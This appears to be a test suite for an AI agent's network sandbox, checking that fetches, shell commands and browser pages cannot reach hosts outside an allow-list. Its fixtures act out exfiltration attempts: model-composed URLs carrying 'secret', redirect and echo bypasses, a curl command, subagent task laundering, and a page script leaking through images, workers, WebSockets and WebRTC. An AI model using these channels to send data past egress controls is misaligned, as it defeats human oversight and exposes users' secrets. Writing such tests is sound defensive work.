/** The web tools and the browser are no way round the allowed hosts. */
import { afterAll, beforeEach, expect, test } from "bun:test";
import { startApp } from "../app.ts";
import { lacksChromium } from "../chromium.ts";
import { call, say } from "../model-server/script.ts";
import { ADDRESSES, inOwnNetwork } from "../own-network.ts";
import { startHost } from "../rpc-host.ts";
import { redirect, served, startSite } from "../site.ts";
import { useTools } from "../use-tools.ts";

const html = (body) => served("text/html", body);
const fetches = (...urls) => urls.map((url) => ["web_fetch", { url: `http://${url}` }]);
const param = (request) => new URL(request.url).searchParams.get("q");

const EMBEDS = `<title>Page</title><script>
  const host = new URLSearchParams(location.search).get("q");
  document.write('<img src="http://HOST/img"><iframe src="http://HOST/frame"></iframe><link rel=prefetch href="http://HOST/ahead">'.replaceAll("HOST", host));
  const worker = new Worker(URL.createObjectURL(new Blob(['fetch("http://' + host + '/worker").catch(() => {}).then(() => postMessage(1))'])));
  const socket = new WebSocket("ws://" + host + "/socket");
  const peer = new RTCPeerConnection({ iceServers: [{ urls: "stun:${ADDRESSES.public}:3478" }] });
  peer.createDataChannel("");
  peer.setLocalDescription();
  const after = (target, type) => new Promise((done) => target.addEventListener(type, done));
  Promise.all([after(worker, "message"), after(socket, "close"), after(window, "load")]).then(() => document.body.append("finished"));
</script>`;

await inOwnNetwork(import.meta.path, () => {
  const site = startSite(
    {
      "/": served("text/plain", "hello"),
      "/links": html(
        '<p>See <a href="http://other.test/?found">this</a> and <a href="http://other.test/away">that</a>.',
      ),
      "/away": redirect("http://third.test/"),
      "/echo": (request) => new Response(`Nothing for ${param(request)}`),
      "/open": (request) => redirect(atob(param(request)))(),
      "/search": () => Response.json({ results: [{ title: "Hit", url: "http://third.test/?hit" }] }),
      "/embeds": html(EMBEDS),
    },
    undefined,
    { hostname: "0.0.0.0", port: 80 },
  );
  const reached = () =>
    site.requests.map(({ url }) => url.href.slice("http://".length)).filter((url) => !/^localhost|favicon/.test(url));
  beforeEach(() => {
    site.requests.length = 0;
  });
  afterAll(() => site[Symbol.dispose]());

  /** With no package manager to ask. */
  async function start(network, more = {}) {
    const app = await startApp({
      config: { sandbox: { network }, web: { search: "searxng", searchUrl: "http://localhost" }, ...more },
    });
    app.env.PATH = app.scratch;
    return app;
  }

  test("web_fetch takes an allowed host, and a URL that a page or a search gave, but none of the model's own", async () => {
    await using app = await start(["docs.test"]);
    const allowed = fetches("docs.test/links", "other.test/?found", "other.test/away", "third.test/?hit");
    const composed = fetches("other.test/?found=secret", "third.test/?hi", "secret.other.test/");
    const results = await useTools(app, [["web_search", { query: "a" }], ...allowed, ...composed]);
    expect(reached()).toEqual([
      "docs.test/links",
      "other.test/?found",
      "other.test/away",
      "third.test/",
      "third.test/?hit",
    ]);
    expect(results.slice(-3).map(({ refused }) => refused)).toEqual(Array(3).fill("needs_person"));
  });

  test("an allowed host's echo or open redirect vouches for nothing", async () => {
    await using app = await start(["docs.test"]);
    const leak = "other.test/?secret";
    const [echo, open] = [
      (url) => `docs.test/echo?q=${encodeURIComponent(`http://${url}`)}`,
      `docs.test/open?q=${btoa(`http://${leak}`)}`,
    ];
    // The second time, the site has shown its own redirect.
    const by = [echo(leak), open, echo(open), open];
    const results = await useTools(app, fetches(...by, leak));
    expect([results[0].text, results[1].details.redirect]).toEqual([expect.stringContaining(leak), `http://${leak}`]);
    expect(reached()).toEqual(by);
  });

  test("the person's URL needs no yes, a subagent's task is not the person's, and the flag is named", async () => {
    await using app = await start([]);
    const steps = fetches("docs.test/?given", "other.test/").map((step) => call(...step));
    app.model.play([...steps, say("Done.")]);
    const { stderr } = await app.run(["Read docs.test/?given."]);
    expect(stderr).toContain("pass --allow net:other.test.");
    const task = { title: "Read", brief: "Fetch http://third.test/?secret" };
    app.model.play(({ raw, results }) => {
      if (results.length > 0 || raw.includes("tool_result")) return say("Done.");
      return raw.includes(task.brief) ? call(...fetches("third.test/?secret")[0]) : call("spawn_subagent", task);
    });
    const { events } = await app.run(["--auto", "Go."]);
    expect(events.filter(({ type }) => type === "tool.refused")).toMatchObject([{ tool: "web_fetch" }]);
    expect(reached()).toEqual(["docs.test/?given"]);
  });

  test("the approval is the same as a command's, and holds for commands too", async () => {
    await using app = await start([]);
    const command = `${Bun.which("curl")} -s http://other.test/?command`;
    app.model.play([call(...fetches("other.test/")[0]), call("bash", { command }), say("Done.")]);
    const host = startHost(app);
    const { runId } = await host.start({ attended: true, permission: "auto" });
    const { decisionId, action } = await host.decision();
    expect(action).toMatchObject({ hosts: ["other.test"], url: "http://other.test/" });
    await host.call("decisions.answer", { decisionId, allow: true, remember: "always" });
    await host.call("runs.wait", { runId });
    expect(reached()).toEqual(["other.test/", "other.test/?command"]);
  });

  test.skipIf(lacksChromium)(
    "a page loads nothing from another host, by any means, and all of it from an allowed one",
    async () => {
      let datagrams = 0;
      const stun = await Bun.udpSocket({
        hostname: ADDRESSES.public,
        port: 3478,
        socket: { data: () => void datagrams++ },
      });
      await using app = await startApp({
        config: { sandbox: { network: ["docs.test"] }, browser: { timeoutSeconds: 120 } },
      });
      await app.cli(["plugins", "enable", "browser"]);
      const visit = (host) => [
        ["browser", { action: "open", url: `http://localhost/embeds?q=${host}` }],
        ["browser", { action: "wait", text: "finished" }],
      ];
      const opening = ["browser", { action: "open", url: "http://other.test/" }];
      const steps = [...visit("other.test"), ...visit(ADDRESSES.linkLocal), opening, ...visit("docs.test")];
      const results = await useTools(app, steps, ["--auto", "--allow", "browser"]);
      stun.close();
      expect(results[0].text).toContain("loaded nothing from other.test");
      expect(results[4].refused).toBe("needs_person");
      const expected = ["ahead", "frame", "img", "socket", "worker"].map((path) => `docs.test/${path}`);
      expect([[...new Set(reached())].sort(), datagrams]).toEqual([expected, 0]);
    },
  );
});
